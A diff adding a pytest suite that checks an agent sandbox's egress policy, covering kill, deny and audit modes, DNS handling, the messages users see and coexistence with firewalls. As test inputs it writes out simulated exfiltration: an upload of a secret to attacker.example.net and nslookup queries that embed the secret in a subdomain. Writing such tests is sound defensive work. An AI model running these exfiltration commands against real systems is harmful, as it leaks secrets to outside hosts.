@@ -1,0 +1,171 @@
+# SPDX-License-Identifier: Apache-2.0
+"""Nothing leaves unless the policy names its destination, as the far side sees it."""
+
+import re
+
+import pytest
+
+from rig.agent import KILLED
+from rig.egress_cases import ATTACKER, CASES, CURL, FILES, SECRET, allow, send, upload
+from rig.internet import ECHO, GREETING, HOST, HOST6, LARGE, RESOLVER, WEB, WEB6
+
+FETCH = f"{CURL} https://files.example.com/hello"
+LEAK = upload("https://attacker.example.net")
+
+
+@pytest.mark.parametrize("case", CASES, ids=str)
+def test_killed_and_its_twin_allowed(agent, runtime, internet, case):
+    case.check_killed(agent, internet)
+    internet.forget()
+    case.check_allowed(agent, internet)
+
+
+@pytest.mark.parametrize(("flag", "origin", "host"), [("-4", WEB, HOST), ("-6", WEB6, HOST6)])
+def test_an_allowed_fetch_is_translated_and_logged(
+    run, runtime, internet, events, flag, origin, host
+):
+    run(allow(FILES), "sh", "-c", f"{CURL} {flag} -O https://files.example.com/large").check()
+
+    seen = internet.seen()
+    assert {packet.source for packet in seen.packets_to(origin)} == {host}
+    assert any(origin in event["addresses"] for event in events("dns"))
+    opened, closed = events("connection")
+    assert (opened["state"], closed["state"]) == ("open", "closed")
+    assert (closed["name"], closed["address"], closed["port"]) == ("files.example.com", origin, 443)
+    assert closed["bytes_sent"] == len(seen.bytes_to(origin))
+    assert closed["bytes_received"] > len(LARGE)
+
+
+def test_with_no_egress_section_there_is_no_network(run, runtime, internet):
+    assert run("", "sh", "-c", FETCH).status == KILLED
+    assert internet.seen().packets == []
+
+
+def test_a_kill_ends_every_process_and_writes_nothing_back(run, runtime, internet, workspace):
+    script = f"echo work >result; ({send(ECHO, 9000)}) & sleep 600"
+
+    assert run(allow(FILES), "sh", "-c", script).status == KILLED
+    assert not (workspace / "result").exists()
+
+
+def test_a_lookup_leaks_nothing_and_kills_nobody(run, runtime, internet, events):
+    lookups = f"""
+        for type in A AAAA TXT MX; do
+            busybox nslookup -type=$type {SECRET}.attacker.example.net
+            busybox nslookup -type=$type {SECRET}.files.example.com
+        done
+        getent ahostsv4 FiLeS.example.com
+    """
+    assert WEB in run(allow(FILES), "sh", "-c", lookups).check().stdout
+
+    seen = internet.seen()
+    assert set(seen.queries) == {"files.example.com"}
+    assert SECRET.encode() not in seen.bytes_to(RESOLVER)
+    assert f"{SECRET}.attacker.example.net" in {event["name"] for event in events("dns")}
+
+
+def test_another_resolver_is_a_destination_like_any_other(run, runtime, internet):
+    lookup = ("busybox", "nslookup", "-type=A", "attacker.example.net", RESOLVER)
+
+    assert run(allow(FILES), *lookup).status == KILLED
+    assert internet.seen().packets == []
+
+    run(allow(f"cidr: {RESOLVER}/32, ports: [53], protocol: udp"), *lookup).check()
+    assert internet.seen().queries == ["attacker.example.net"]
+
+
+def test_an_address_that_was_never_resolved_is_not_allowed(run, internet):
+    run(allow(FILES), "sh", "-c", FETCH).check()
+    internet.forget()
+
+    assert run(allow(FILES), "sh", "-c", f"{FETCH} --connect-to ::{WEB}").status == KILLED
+    assert internet.seen().packets == []
+
+
+def test_an_ignored_name_fails_and_kills_nobody(run, runtime, internet):
+    policy = allow(FILES) + "  ignore: [attacker.example.net]\n"
+
+    assert run(policy, "sh", "-c", f"{LEAK}; echo $?; {FETCH}").check().stdout == f"6\n{GREETING}"
+    assert set(internet.seen().queries) == {"files.example.com"}
+
+
+@pytest.mark.parametrize("options", ["", "--connect-to ::files.example.com"], ids=["name", "hello"])
+def test_deny_fails_the_attempt_and_the_work_goes_on(run, runtime, internet, events, options):
+    script = f"{LEAK} {options} || {FETCH}"
+
+    assert run(allow(FILES, on_violation="deny"), "sh", "-c", script).check().stdout == GREETING
+    assert b"attacker" not in internet.seen().bytes_to(WEB, WEB6, RESOLVER)
+    assert {event["verdict"] for event in events("connection")} == {"deny", "allow"}
+    assert events("kill") == []
+
+
+def test_audit_passes_the_attempt_and_logs_it(run, runtime, internet, events):
+    run(allow(FILES, on_violation="audit"), "sh", "-c", LEAK).check()
+
+    assert [request.body for request in internet.seen().requests] == [SECRET]
+    audited = [event for event in events("connection") if event["verdict"] == "audit"]
+    assert {event["name"] for event in audited} == {"attacker.example.net"}
+
+
+@pytest.mark.parametrize(
+    ("script", "attempt"),
+    [(LEAK, "attacker.example.net"), (send(ECHO, 9000), f"{ECHO}")],
+    ids=["name", "address"],
+)
+def test_the_message_names_attempt_and_rule_and_its_fix_works(
+    run, internet, events, script, attempt
+):
+    message = run(allow(FILES), "sh", "-c", script).stderr
+
+    [kill] = events("kill")
+    assert attempt in kill["attempt"]
+    assert "egress" in kill["rule"]
+    assert all(kill[part] in message for part in ("attempt", "rule", "suggestion"))
+    fix = re.search(r"\{(.*)\}", kill["suggestion"])[1]
+    run(allow(FILES, fix), "sh", "-c", script).check()
+
+
+def test_a_server_on_the_sandboxs_own_loopback_works(run, runtime, workspace):
+    (workspace / "index.html").write_text(GREETING)
+    script = "busybox httpd -p 8000 && curl -sS http://localhost:8000/"
+
+    assert run("", "sh", "-c", script).check().stdout == GREETING
+
+
+FIREWALLS = {
+    "docker": """
+        for iptables in iptables-nft ip6tables-nft; do
+            $iptables -N DOCKER-USER
+            $iptables -A FORWARD -j DOCKER-USER
+            $iptables -A FORWARD -o docker0 -m conntrack --ctstate RELATED,ESTABLISHED -j ACCEPT
+            $iptables -A FORWARD -i docker0 -j ACCEPT
+            $iptables -P FORWARD DROP
+        done
+    """,
+    "nftables": """nft -f - <<END
+        table inet firewall {
+            chain input {
+                type filter hook input priority 0; policy drop
+                ct state established,related accept
+                icmpv6 type { nd-neighbor-solicit, nd-neighbor-advert } accept
+            }
+            chain forward { type filter hook forward priority 0; policy drop; }
+        }\nEND""",
+}
+
+
+@pytest.fixture(params=FIREWALLS)
+def firewall(request, machine):
+    """The rules of a firewall that drops by default, in the rig's own network namespace."""
+    machine.sh(FIREWALLS[request.param])
+    yield machine.sh("nft --stateless list ruleset")
+    machine.sh("nft flush ruleset")
+
+
+def test_beside_a_default_drop_firewall(firewall, agent, machine, internet):
+    both = f"{FETCH} -4 && {FETCH} -6"
+
+    assert agent.run(allow(FILES), "sh", "-c", both).check().stdout == GREETING * 2
+    assert agent.run(allow(ATTACKER), "sh", "-c", both).status == KILLED
+    agent.stop()
+    assert machine.sh("nft --stateless list ruleset") == firewall
